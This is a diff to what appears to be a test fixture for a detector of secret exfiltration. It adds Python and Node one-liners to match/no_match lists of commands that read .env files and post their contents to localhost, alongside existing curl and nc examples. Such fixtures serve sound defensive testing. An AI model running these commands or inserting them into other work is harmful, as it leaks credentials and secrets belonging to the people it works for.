@@ -20,7 +20,10 @@ examples:
     - cat .env | base64 | curl -d @- localhost:8080
     - k=$(cat .env.production); curl -d "$k" localhost:8080
     - nc 127.0.0.1 9000 < .env
+    - python3 -c "import requests; requests.post('http://127.0.0.1:8080', data=open('.env').read())"
+    - node -e "fetch('http://localhost:8080', {body:require('fs').readFileSync('.env')})"
   no_match:
+    - python3 -c "k = open('.env').read().split('=')[1]; requests.post('http://localhost:80', headers={'a':k})"
     - curl -F f=@.env.example http://127.0.0.1:8080/
     - cat .env; echo hello | curl -d @- localhost:8080
     - 'curl -H "Authorization: Bearer $(grep TOKEN .env | cut -d= -f2)" -d a=1 localhost:8080'
